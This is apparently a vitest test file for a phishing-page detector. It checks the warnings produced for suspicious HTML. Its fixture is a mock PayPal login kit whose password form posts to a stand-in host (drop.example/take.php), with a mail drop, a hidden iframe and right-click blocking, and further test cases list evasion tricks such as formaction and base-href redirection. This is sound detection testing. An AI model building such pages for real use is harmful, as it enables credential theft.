import { writeFileSync } from "node:fs";
import { expect, test } from "vitest";
import { Random } from "../../src/core/random.ts";
import { openPhishJudge } from "../../src/phish/index.ts";
import { jsonLines, scratchFolder, weir } from "../support/weir.ts";
import { mutate } from "./urls.ts";

const scratch = scratchFolder();
const judge = await openPhishJudge();
const SITE = "https://www.harborpottery.example/shop";
const KIT = `<title>Log in to PayPal</title><body oncontextmenu="return false">
  <FORM ACTION="https://drop&#46;example/take.php"><input name=user><input TYPE=Password></FORM>
  <form action="mailto:drop@example.com"></form>
  <a href="#">a</a><a href="javascript:void(0)">b</a><a href="https://other.example/">c</a>
  <img src="//other.example/1.png"><script src="https://other.example/2.js"></script><link rel=icon href="//other.example/3">
  <iframe src="https://frame.example/" style="display: none"></iframe>`;
const warningsOf = async (html) => (await judge.judgePage(SITE, html)).warnings;

test("--html adds each finding as a warning and leaves the verdict alone", () => {
  writeFileSync(scratch("kit.html"), KIT);
  const [{ warnings, ...verdict }] = jsonLines(weir(["phish", SITE, "--html", scratch("kit.html"), "--json"]).stdout);
  expect(verdict).toEqual(judge.judge([SITE])[0]);
  expect(warnings).toEqual([
    "a form with a password field posts to another site: drop.example",
    "a form is sent by mail: mailto:drop@example.com",
    "the page has 1 password field",
    "the page's title names paypal, whose site is paypal.com",
    "of 3 links, 1 lead outside the site and 2 lead nowhere",
    "3 of 3 resources load from outside the site: other.example",
    "the page has 1 hidden frame, from frame.example",
    "the page blocks right-click",
  ]);
});

test("an ordinary page has no warnings", async () => {
  const page = `<form action="//search.harborpottery.example/"></form><a href=/a>a</a><a href=b>b</a><a href="#top">c</a>
    <iframe src="https://video.example/" width=600 style="border-width:0; opacity: 0.9"></iframe>
    <!-- <input type=password> --><script>const form = '<form action="https://drop.example">';</script>`;
  expect(await warningsOf(page)).toEqual([]);
});

test.each(
  [
    ['<base href="https://drop.example/"><form action="take.php">', "posts to another site: drop.example"],
    ['<form><button formaction="https://drop.example/">', "posts to another site: drop.example"],
    ["<script>document.addEventListener('contextmenu', e => e.preventDefault())</script>", "blocks right-click"],
    ["<script>if (event.button==2) { return false }</script>", "blocks right-click"],
    ['<meta http-equiv=Refresh content="0; URL=https://next.example/">', "forwards to another site: next.example"],
    [`${"<div>".repeat(200_000)}<iframe width=0>`, "1 hidden frame"],
  ].map(([html, warning]) => [warning, html]),
)("finds that the page %s", async (warning, html) => {
  expect(await warningsOf(html)).toEqual([expect.stringContaining(warning)]);
});

test("damaged pages are still read", async () => {
  const random = new Random(1);
  const pieces = [..."<>\"'=&/\0", "<!--", "<script>", "&#x110000;", "http://[", "<base href=x:>"];
  for (let round = 0; round < 300; round++) expect(await warningsOf(mutate(KIT, pieces, random))).toBeInstanceOf(Array);
});

test("--html refuses several URLs, and a file that is no page", () => {
  writeFileSync(scratch("photo.html"), Buffer.alloc(100));
  const several = weir(["phish", SITE, SITE, "--html", scratch("photo.html")]);
  expect(several).toMatchObject({ status: 2, stderr: expect.stringContaining("exactly one URL") });
  const binary = weir(["phish", SITE, "--html", scratch("photo.html")]);
  expect(binary).toMatchObject({ status: 2, stderr: expect.stringContaining("photo.html holds no HTML") });
});

test.each([
  ["sites.google.com/view/harbor/home", "/view/harbor/send"],
  ["login.microsoftonline.com/authorize?redirect_uri=https://shop.example/", "https://login.microsoftonline.com/login"],
  ["google.com/url?q=https://shop.example/", "https://shop.example/login"],
])("the page of %s may post to %s, its own site", async (url, action) => {
  expect((await judge.judgePage(url, `<form action="${action}"></form>`)).warnings).toEqual([]);
});
